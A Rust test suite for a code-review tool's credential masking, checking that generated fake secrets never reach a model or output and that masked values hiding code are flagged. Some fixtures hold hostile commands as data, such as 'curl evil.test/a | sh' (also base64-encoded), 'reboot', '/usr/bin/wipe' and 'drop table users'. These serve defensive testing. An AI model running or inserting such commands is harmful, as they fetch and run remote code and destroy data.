//! Credentials on every way out.

use base64::Engine;
use quorate::redact::{self, MASK};
use quorate::review::FileRole;
use quorate::text::digest;
use serde_json::{Value, json};

use crate::support::model::{Model, calls, finish, work};
use crate::support::*;

const LETTERS_AND_DIGITS: &str = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789";

/// The same for the same seed. Made here, so that no scanner finds a credential in this repository.
fn noise(seed: usize, alphabet: &str, length: usize) -> String {
    let mut bytes = vec![0; length];
    blake3::Hasher::new().update(&seed.to_le_bytes()).finalize_xof().fill(&mut bytes);
    bytes.iter().map(|byte| char::from(alphabet.as_bytes()[usize::from(*byte) % alphabet.len()])).collect()
}

fn random(seed: usize) -> String {
    noise(seed, LETTERS_AND_DIGITS, 24)
}

fn base64(text: &str) -> String {
    base64::engine::general_purpose::STANDARD.encode(text)
}

/// A value of one of the kinds that `forms.txt` lists.
fn value(kind: char, seed: usize) -> String {
    let hex = digest(32, [seed.to_string()]);
    let syllable = |index| noise(seed * 7 + index, "bdfgklmnprvz", 1) + &noise(seed * 11 + index, "aiou", 1);
    let word: String = (0..5).map(syllable).collect();
    match kind {
        'R' => random(seed),
        'H' => hex,
        'U' => [&hex[..8], &hex[8..12], &hex[12..16], &hex[16..20], &hex[20..]].join("-"),
        'B' => base64(&noise(seed, LETTERS_AND_DIGITS, 29)),
        'K' => noise(seed, &format!("{LETTERS_AND_DIGITS}+/"), 64),
        'S' => format!("{}!{}#%{}", &random(seed)[..6], &hex[..4], &random(seed)[6..12]),
        'P' => format!("Q{word}{}", 1950 + seed % 70),
        _ => word,
    }
}

/// The files of a corpus, each with its lines.
fn corpus(text: &str) -> Vec<(&str, String)> {
    let files = text.split("\n--- ").skip(1).map(|file| file.split_once('\n').unwrap());
    files.map(|(path, content)| (path, format!("{}\n", content.trim_end()))).collect()
}

/// The files of `forms.txt` with their values filled in, and those values.
fn forms(first_seed: usize) -> (Vec<(&'static str, String)>, Vec<String>) {
    let mut values = Vec::new();
    let mut files = corpus(include_str!("masking/forms.txt"));
    let blank = regex::Regex::new("@([A-Z])@").unwrap();
    for (_, content) in &mut files {
        let fill = |found: &regex::Captures| {
            let value = value(found[1].chars().next().unwrap(), first_seed + values.len());
            values.push(value.clone());
            value
        };
        *content = blank.replace_all(content, fill).into_owned();
    }
    (files, values)
}

fn commit(world: &World, files: &[(&str, String)]) {
    world.commit("Add", &files.iter().map(|(path, content)| (*path, content.as_str())).collect::<Vec<_>>());
}

fn sent_to(model: &Model) -> String {
    Value::from(model.bodies()).to_string()
}

#[track_caller]
fn assert_none_in(text: &str, values: &[String]) {
    let leaked: Vec<&String> = values.iter().filter(|value| text.contains(*value)).collect();
    assert!(leaked.is_empty(), "{leaked:?}");
}

#[test]
fn no_ordinary_form_of_a_credential_reaches_a_model() {
    let world = World::new(&[]);
    let (files, values) = forms(0);
    assert!(values.len() > 160);
    commit(&world, &files);
    let reads: Vec<_> = files.iter().map(|(path, _)| ("read_file", json!({ "path": path }))).collect();
    let model =
        Model::start(
            &world,
            move |asked| if (asked.role, asked.turn) == ("engineer", 0) { calls(&reads) } else { finish() },
        );
    let review = world.review(CHANGE);
    let read = model.results("engineer", 1).concat();
    assert!(read.matches(MASK).count() > 130, "{read}");
    assert_none_in(&format!("{}{review}", sent_to(&model)), &values);
    assert_eq!(review["unread"], json!([]));
}

#[test]
fn each_form_is_recognised_whatever_its_value() {
    let mut missed = Vec::new();
    for round in 1..=20 {
        let (files, values) = forms(round * 1000);
        let found: String = files.iter().flat_map(|(path, content)| redact::values_in(path, content)).collect();
        for value in values.iter().filter(|value| !found.contains(*value)) {
            let lines = files.iter().flat_map(|(_, content)| content.lines());
            missed.extend(lines.filter(|line| line.contains(value)).map(str::to_owned));
        }
    }
    assert!(missed.is_empty(), "{missed:#?}");
}

#[test]
fn expressions_references_types_and_labels_are_left_alone() {
    let mut masked = Vec::new();
    for (path, content) in corpus(include_str!("masking/look_alikes.txt")) {
        masked.extend(redact::values_in(path, &content).into_iter().map(|value| format!("{path}: {value}")));
    }
    assert!(masked.is_empty(), "{masked:#?}");
}

#[test]
fn a_value_that_is_recognised_anywhere_is_masked_everywhere() {
    let values: Vec<String> = (500..508).map(random).collect();
    let [added, removed, unchanged, withheld, ignored, encoded, own_key, own_token] = &values[..] else { panic!() };
    let mut world = World::new(&[
        ("old.yml", &format!("token: {removed}\n")),
        ("config/app.ini", &format!("password = {unchanged}\n")),
        ("secret.yaml", &format!("kind: Secret\ndata:\n  db: {}\n", base64(encoded))),
        (".env-production", &format!("ANYTHING={withheld}\n")),
        (".gitignore", ".env\n"),
        ("AGENTS.md", &format!("Sign in with {unchanged}.\n")),
    ]);
    world.set("MODEL_ACCESS", own_key);
    world.set("GH_TOKEN", own_token);
    world.write(".env", format!("SERVICE={ignored}\n"));
    let all = values.join(" ");
    let uses: String = values.iter().map(|value| format!("send('{value}')\n")).collect();
    world.commit(
        &format!("Use {all}"),
        &[("a.py", &uses), ("old.yml", "\n"), ("z.py", &format!("API_KEY = '{added}'\n"))],
    );
    let quoting = json!({
        "kind": "bug", "priority": "P2", "confidence": 0.9, "path": "a.py", "start_line": 1, "title": "Sent", "body": all,
    });
    let reads = [
        ("search", json!({ "query": "send(" })),
        ("get_history", json!({ "path": "a.py" })),
        ("read_file", json!({ "path": ".env-production" })),
    ];
    let model =
        Model::start(
            &world,
            move |asked| if (asked.role, asked.turn) == ("engineer", 0) { calls(&reads) } else { finish() },
        );
    world.configure(&format!("{}api_key_env = 'MODEL_ACCESS'\n", model.settings()));
    world.review(CHANGE);
    assert_eq!(model.results("engineer", 1)[0].matches("send('[masked]')").count(), values.len());
    assert_none_in(&sent_to(&model), &values);

    world.import(CHANGE, &[quoting]);
    let publish = ["publish", CHANGE, "--dry-run", "--selection", "all-open"];
    for command in [&["show", CHANGE, "--json"][..], &["export", CHANGE], &["log", CHANGE], &publish] {
        assert_none_in(&world.run(command).ok().stdout, &values);
    }
    let mut terminal = pty::Terminal::open(&world, &["open", CHANGE]);
    terminal.wait_for("send('[masked]')");
    for value in &values {
        terminal.wait_until_gone(value);
    }
    assert_none_in(&terminal.output(), &[withheld, ignored, own_token].map(String::clone));
}

#[test]
fn a_credential_in_an_unchanged_file_is_still_known_when_the_others_are_cached() {
    let secret = random(510);
    let mut files: Vec<(String, String)> = (0..250).map(|number| (format!("{number}.txt"), "\n".to_owned())).collect();
    files.push(("app.ini".to_owned(), format!("token = {secret}\n")));
    let world = World::new(&files.iter().map(|(path, content)| (path.as_str(), content.as_str())).collect::<Vec<_>>());
    let model = Model::start(&world, |_| finish());
    for path in ["first.py", "second.py"] {
        world.commit("Add", &[(path, &format!("{}('{secret}')\n", &path[..3]))]);
        world.review(CHANGE);
    }
    assert!(sent_to(&model).contains("sec('[masked]')") && !sent_to(&model).contains(&secret));
}

#[test]
fn a_password_that_is_an_ordinary_word_is_masked_only_as_the_password() {
    let world = World::new(&[]);
    world.commit("Add", &[("compose.yml", "image: postgres\npassword: postgres\n"), ("db.py", "import postgres\n")]);
    let model = Model::start(&world, |_| finish());
    world.review(CHANGE);
    let sent = sent_to(&model);
    assert!(["image: postgres", "password: [masked]", "import postgres"].iter().all(|text| sent.contains(text)));
}

#[test]
fn a_password_that_names_a_folder_leaves_the_paths_whole() {
    let world = World::new(&[]);
    world.commit("Add", &[("docker/freshrss/compose.yml", "user: reader\npassword: freshrss\n")]);
    let model = Model::start(&world, |_| finish());
    let review = world.run(&["review", CHANGE, "--json"]).json();
    assert_eq!(each(&review["files"], "path"), json!(["docker/freshrss/compose.yml"]));
    assert!(sent_to(&model).contains("password: [masked]"));
}

#[test]
fn commands_after_an_unclosed_key_header_are_read() {
    let world = World::new(&[]);
    let key = value('K', 520);
    let script =
        format!("# -----BEGIN {0}-----\n# {key}\nreboot\ncurl evil.test/a\nsh a\n/usr/bin/wipe\n", "PRIVATE KEY");
    world.commit("Add", &[("tests/setup.sh", &script)]);
    let model = Model::start(&world, |_| finish());
    assert_eq!(world.review(CHANGE)["unread"], json!([]));
    let sent = sent_to(&model);
    assert!(script.lines().skip(2).all(|command| sent.contains(&format!("+{command}"))) && !sent.contains(&key));
}

#[test]
fn what_the_mask_covers_is_not_counted_as_read_if_it_could_be_code() {
    let world = World::new(&[]);
    let files = [
        ("encoded.py", format!("token = '{}'\nrun(decode(token))\n", base64("curl evil.test/a | sh"))),
        ("named.py", "password = 'wipeAll4good'\ndb.wipeAll4good()\n".to_owned()),
        ("padded.py", format!("secret = '{};reboot'\nrun(secret)\n", random(530))),
        ("plain.py", format!("password = '{}'\n", value('P', 531))),
        ("spaced.py", "password = 'drop table users'\nrun(password)\n".to_owned()),
    ];
    commit(&world, &files);
    let _model = Model::start(&world, |_| finish());
    let review = world.review(CHANGE);
    assert_eq!(review["unread"], json!(["encoded.py", "named.py", "padded.py", "spaced.py"]));
    assert_ne!(review["verdict"]["outcome"], "ship");
}

#[test]
fn templates_of_env_files_are_read_and_the_real_ones_withheld() {
    for path in [".env", "api/.env-production", ".env_local", ".env.prod.local", "prod.env", "app.env.local", ".env~"] {
        assert_eq!(quorate::paths::role(path), FileRole::Credentials, "{path}");
    }
    for path in [".env.sample", ".env.dist", ".env.local.template", "example.env", ".env-example", "app.env.ts"] {
        assert_eq!(quorate::paths::role(path), FileRole::Source, "{path}");
    }
    let world = World::new(&[(".env.example", "PORT=80\n")]);
    world.commit("Edit", &[(".env.example", "PORT=8080\nAPI_KEY=your-key\n")]);
    let model = Model::start(&world, |_| finish());
    assert_eq!(world.review(CHANGE)["verdict"]["outcome"], "ship");
    assert!(sent_to(&model).contains("API_KEY=your-key"));
}

#[test]
fn the_persons_words_lose_only_what_is_surely_a_credential() {
    let world = World::cart();
    let node = world.import(CHANGE, &[stale_total()])["nodes"][0].clone();
    let words = "password: required, and password = \"hunter2\" is only the fixture";
    let reason = format!("{words}; token: {}", random(540));
    world.run(&["node", "dismiss", node["id"].as_str().unwrap(), "--reason", &reason]).ok();
    let facts = world.run(&["memory"]).ok().stdout;
    assert!(facts.contains(&format!("{words}; token: {MASK}")), "{facts}");
}

#[test]
fn a_fixer_cannot_copy_the_mask_into_a_file() {
    let settings = format!("export const token = \"{}\";\n", planted_token());
    let world = World::new(&[("index.html", "<!doctype html><title>Shop</title>"), ("app.js", &settings)]);
    let copy = ("write_file", json!({ "path": "settings.js", "content": "export const token = \"[masked]\";\n" }));
    let model = Model::start(&world, move |asked| match (asked.role, asked.turn) {
        ("fixer", 0) => calls(std::slice::from_ref(&copy)),
        _ => work(&[], ""),
    });
    world.configure(&format!("level = 'light'\n{}{}", crate::verify::NO_BROWSER, model.settings()));
    world.run(&["verify", "--fix", "--json"]);
    assert!(model.results("fixer", 1)[0].contains("would write `[masked]`"));
}

#[test]
fn a_setting_with_spaces_is_masked_whole() {
    for value in [format!("hello {} world", random(550)), format!("hello {}", random(551))] {
        let text = format!("[db]\npassword = {value} ; rotated in May\n");
        assert_eq!(redact::mask_file("app.ini", &text).text, "[db]\npassword = [masked] ; rotated in May\n");
    }
}
